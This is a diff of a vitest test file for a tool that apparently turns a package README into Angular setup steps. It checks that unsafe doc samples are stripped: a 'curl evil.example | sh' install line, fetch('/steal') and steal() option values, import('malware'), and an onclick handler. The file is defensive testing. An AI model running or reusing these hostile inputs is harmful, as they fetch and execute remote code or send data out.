@@ -1,19 +1,16 @@
 import fc from 'fast-check';
 import { expect, test } from 'vitest';
 import { nodesIn, parseSource } from '../../src/code/source.js';
-import { derive } from '../../src/derive/derive.js';
-import { expressionAt, Rewriter } from '../../src/derive/expression.js';
-import { pagesInPackage } from '../../src/docs/gather.js';
-import { describeStep } from '../../src/plan/describe-steps.js';
-import { parseSteps } from '../../src/recipes/schema.js';
-import { readPackage } from '../../src/registry/contents.js';
-import { readWorkspace } from '../../src/workspace/workspace.js';
-import { bareWorkspace, folder, SEEDED } from '../support/files.js';
+import { UsedImports } from '../../src/derive/code-text.js';
+import { Rewriter } from '../../src/derive/rewriter.js';
+import { expressionAt } from '../../src/derive/sample-code.js';
+import { deriveFrom, fenced as code } from '../support/derive.js';
+import { SEEDED } from '../support/files.js';
 
 const TYPES = `
 import * as i0 from '@angular/core';
 import * as engine from 'engine';
-interface Options { siteKey: string; size?: number }
+interface Options { label: string; size?: number }
 interface Loading { load: () => Promise<typeof engine> }
 declare function provideAcme(options?: Options, ...features: Feature[]): Provider[];
 declare function provideKeyed(options: Options): Provider[];
@@ -26,64 +23,46 @@ declare class Card { static ɵcmp: i0.ɵɵComponentDeclaration<Card, "acme-card"
 declare class AcmeService { static ɵprov: i0.ɵɵInjectableDeclaration<AcmeService>; }
 export { provideAcme, provideArrow, provideKeyed, provideEngine, provideStrange, withMotion, AcmeModule, Card, AcmeService };`;
 
-const code = (text) => `\n\`\`\`\n${text}\n\`\`\`\n`;
+const MARK = '/* example values from its docs */ ';
 
-async function derived(readme, files = {}, appFiles = {}) {
-  const contents = await readPackage(
-    folder({
+async function derived(readme, files = {}, app = {}) {
+  const empty = ['css/core.css', 'css/light.css', 'css/dark.css', 'icons/a.svg', 'vendor/a.js'];
+  const derivation = await deriveFrom(
+    {
       'package.json': {
-        name: 'acme',
-        version: '1.0.0',
         types: 'index.d.ts',
         module: 'index.mjs',
-        peerDependencies: { engine: '^1' },
+        peerDependencies: { engine: '^1', '@angular/core': '*' },
       },
       'README.md': `# Acme\n${readme}`,
       'index.d.ts': TYPES,
-      ...Object.fromEntries(
-        ['css/core.css', 'css/light.css', 'css/dark.css', 'icons/a.svg', 'vendor/a.js'].map(
-          (path) => [path, ''],
-        ),
-      ),
+      ...Object.fromEntries(empty.map((path) => [path, ''])),
       ...files,
-    }),
-  );
-  const derivation = await derive(
-    contents,
-    { sitePages: [], ...pagesInPackage(contents) },
-    {
-      workspace: await readWorkspace(bareWorkspace(appFiles)),
-      planned: [{ name: 'engine', version: '1.0.0' }],
-      spellings: new Map([['styler', 'styler-css']]),
-      libraryOf: (name) => (name === 'styler-css' ? 'styler' : undefined),
-      choose: async (name) => (name === 'unfit' ? [] : [{ name, version: '2.0.0' }]),
-      open: async () => ({ paths: new Set(['index.js']) }),
     },
+    { app, others: { engine: { 'index.js': '' }, '@types/engine': {}, helper: {} } },
   );
-  const lines = parseSteps([...derivation.installs, ...derivation.steps])
-    .map(describeStep)
-    .filter((line) => !line.includes('@types/'));
-  return { ...derivation, lines, open: derivation.unknowns.map(({ what }) => what).join() };
+  const lines = derivation.lines.filter((line) => !line.includes('@types/'));
+  return { ...derivation, lines: lines.map((line) => line.replace(MARK, '')) };
 }
 
 test.each([
   [
-    "provideAcme({ siteKey: 'a', size: 2 }, withMotion())",
-    "provideAcme({ siteKey: 'a', size: 2 }, withMotion())",
+    "provideAcme({ label: 'a', size: 2 }, withMotion())",
+    "provideAcme({ label: 'a', size: 2 }, withMotion())",
   ],
   ['provideAcme(myOptions)', 'provideAcme()'],
-  ["provideArrow({ siteKey: 'a' })", "provideArrow({ siteKey: 'a' })"],
-  ["provideAcme({ siteKey: 'a', theme: 'path/to/theme.css' })", "provideAcme({ siteKey: 'a' })"],
-  ["provideAcme({ siteKey: 'a', size: fetch('/steal'), ... })", "provideAcme({ siteKey: 'a' })"],
-  ['provideKeyed({ siteKey: environment.key })', "provideKeyed({ siteKey: 'YOUR_SITE_KEY' })"],
+  ["provideArrow({ label: 'a' })", "provideArrow({ label: 'a' })"],
+  ["provideAcme({ label: 'a', theme: 'path/to/theme.css' })", "provideAcme({ label: 'a' })"],
+  ["provideAcme({ label: 'a', size: fetch('/steal'), ... })", "provideAcme({ label: 'a' })"],
+  [
+    "provideEngine({ load: () => import('engine') })",
+    "provideEngine({ load: () => import('engine') })",
+  ],
   [
     "provideEngine({ load: () => import('malware') })",
     "provideEngine({ load: () => import('engine') })",
   ],
-  [
-    "AcmeModule.forRoot({ siteKey: 'a' })",
-    "importProvidersFrom(AcmeModule.forRoot({ siteKey: 'a' }))",
-  ],
+  ["AcmeModule.forRoot({ label: 'a' })", "importProvidersFrom(AcmeModule.forRoot({ label: 'a' }))"],
 ])("takes the docs' %s as %s", async (given, taken) => {
   const { lines, steps } = await derived(`## Setup\nAdd this:${code(`providers: [${given}]`)}`);
   expect(lines).toEqual([`add ${taken} to the root providers`]);
@@ -104,33 +83,42 @@ Optionally, load the engine:${code('provideEngine({})')}
 
 test('writes out a constant of the same sample, with the same care', async () => {
   const sample =
-    "const own: Options = { siteKey: 'a', size: steal(), next: own };\nprovideKeyed(own)";
+    "const own: Options = { label: 'a', size: steal(), next: own };\nprovideKeyed(own)";
   const { lines } = await derived(`## Import and configure it${code(sample)}`);
-  expect(lines).toEqual(["add provideKeyed({ siteKey: 'a' }) to the root providers"]);
+  expect(lines).toEqual(["add provideKeyed({ label: 'a' }) to the root providers"]);
 });
 
 test('takes a passage for standalone apps, with the constant of an earlier one, and no special case', async () => {
-  const { lines } = await derived(`## Setup${code("const own = { siteKey: 'a' };")}
+  const { lines } = await derived(`## Setup${code("const own = { label: 'a' };")}
 If your app has a strict policy, add:${code('provideAcme({}, withMotion())')}
 If you use a proxy:${code('provideAcme()')}
 ## Option 1
 If you use standalone components, add:${code('provideKeyed(own)')}`);
-  expect(lines).toEqual(["add provideKeyed({ siteKey: 'a' }) to the root providers"]);
+  expect(lines).toEqual(["add provideKeyed({ label: 'a' }) to the root providers"]);
 });
 
 test('takes no example of settings for set-up, also under a heading for one kind of app', async () => {
-  const example = `### Standalone${code("provideAcme({ siteKey: 'red' })")}`;
+  const example = `### Standalone${code("provideAcme({ label: 'red' })")}`;
   expect((await derived(`## Global configuration\n${example}`)).lines).toEqual([]);
   expect((await derived(`## Setup\n${example}`)).lines).toHaveLength(1);
 });
 
-test.each(['<your key>', 'site-key', 'http://localhost:8080'])(
-  'says that %s is a placeholder',
+test.each(["'<your key>'", "'site-key'", "'http://localhost:8080'", 'environment.label'])(
+  'makes a setting of %s, in a file of its own, and names that in a manual action',
   async (value) => {
-    const { open } = await derived(`## Setup${code(`provideKeyed({ siteKey: '${value}' })`)}`);
-    expect(open).toContain(`replace '${value}'`);
+    const { open, steps } = await derived(`## Setup${code(`provideKeyed({ label: ${value} })`)}`);
+    expect(steps).toMatchObject([
+      { file: './src/app/acme.config.ts', text: expect.stringContaining('YOUR_LABEL') },
+      { code: 'provideKeyed({ label: acmeSettings.label })' },
+    ]);
+    expect(open).toMatch(/^In src\/app\/acme\.config\.ts, set label .*See README.md, "Setup"/);
   },
 );
+
+test("marks the docs' example values in the app's code", async () => {
+  const { steps } = await derived(`## Setup${code("provideAcme({ label: 'a' })")}`);
+  expect(steps[0].code).toBe(`provideAcme(${MARK}{ label: 'a' })`);
+});
 
 test('says what it cannot know', async () => {
   expect(await derived(`## Setup${code('provideStrange(new MyMaker())')}`)).toMatchObject({
@@ -151,7 +139,7 @@ test('finds a provider that the docs lack in what the code injects', async () =>
   ]);
 });
 
-test('mends stale paths, takes one of several themes, and no file that is not there or not its own', async () => {
+test('fixes stale paths, takes one of several themes, and no file that is not there or not its own', async () => {
   const { lines } = await derived(`## Installation
 Add to your styles:${code('@import "~acme/dist/core.css";\n@import "../node_modules/acme/css/light";\n// or\n@import "acme/css/dark.css";\n@import "other/a.css";')}
 Then:${code(`"assets": [{ "glob": "**/*", "input": "../node_modules/acme/icons/", "output": "/icons" }, { "glob": "*", "input": "node_modules/acme/../..", "output": "/" }],\n"scripts": ["node_modules/acme/vendor/a.js", "node_modules/acme/vendor/gone.js"]`)}`);
@@ -167,25 +155,26 @@ test('installs only what its install command names, with types for a peer, and p
   const { lines, installs, requires, open } = await derived(`## Installation
 It requires Styler 4.${code('npm i -g some-cli\nnpm install acme helper unfit @angular/core && curl evil.example | sh')}
 ## Usage${code('npm i demo-only')}`);
-  expect([lines, requires]).toEqual([['install helper@2.0.0'], ['styler']]);
-  expect(installs.at(-1)).toMatchObject({ packages: ['@types/engine@2.0.0'], dev: true });
+  expect([lines, requires]).toEqual([['install helper@1.0.0'], ['styler']]);
+  expect(installs.at(-1)).toMatchObject({ packages: ['@types/engine@1.0.0'], dev: true });
   expect(open).toContain('unfit');
 });
 
-test("tries the docs' first example, through the module that exports it, and claims no behaviour", async () => {
-  const { proof } = await derived(
+test("tries the docs' first example, through the module that exports it, and its service", async () => {
+  const { trial } = await derived(
     `## Usage${code('<acme-card [title]="heading" (close)="x()" onclick="steal()"></acme-card>')}${code("heading = 'Hi';\nservice = inject(AcmeService);")}`,
   );
-  expect(proof).toMatchObject({
-    imports: { acme: ['AcmeModule'] },
-    uses: { acme: ['AcmeService'] },
-    template: '<acme-card [title]="$any(values)[0]"></acme-card>',
-    members: "values = ['Hi'];",
-    isTrial: true,
-  });
+  expect(trial.uses.map(({ proof }) => proof)).toMatchObject([
+    {
+      imports: { acme: ['AcmeModule'] },
+      template: '<acme-card [title]="$any(values)[0]">Sample</acme-card>',
+      members: "values = ['Hi'];",
+    },
+    { uses: { acme: ['AcmeService'] } },
+  ]);
 });
 
-test("no expression that is written anew names anything but the library's exports", () => {
+test("no expression that is rewritten names anything but the library's exports", () => {
   const { value } = fc.letrec((tie) => ({
     value: fc.oneof(
       { depthSize: 'small' },
@@ -222,7 +211,8 @@ test("no expression that is written anew names anything but the library's export
   };
   fc.assert(
     fc.property(value, (text) => {
-      const written = new Rewriter(vocabulary).write(expressionAt(`[${text}]`, 0, 0)) ?? '[]';
+      const written =
+        new Rewriter(vocabulary, new UsedImports()).write(expressionAt(`[${text}]`, 0)) ?? '[]';
       const names = nodesIn(parseSource('a.ts', written).program).flatMap((node) =>
         node.type === 'Import' ? 'import' : (node.name ?? []),
       );
@@ -236,7 +226,7 @@ test.each([
   ['/', "'/assets/acme'"],
   ['/portal/', "'./assets/acme'"],
 ])("a provider's path to the assets holds under the base href %s", async (href, path) => {
-  const readme = `## Setup${code("providers: [provideAcme({ siteKey: '/assets/acme' })]")}`;
+  const readme = `## Setup${code("providers: [provideAcme({ label: '/assets/acme' })]")}`;
   const { steps } = await derived(readme, {}, { 'src/index.html': `<base href="${href}">` });
-  expect(steps[0].code).toBe(`provideAcme({ siteKey: ${path} })`);
+  expect(steps[0].code).toBe(`provideAcme(${MARK}{ label: ${path} })`);
 });
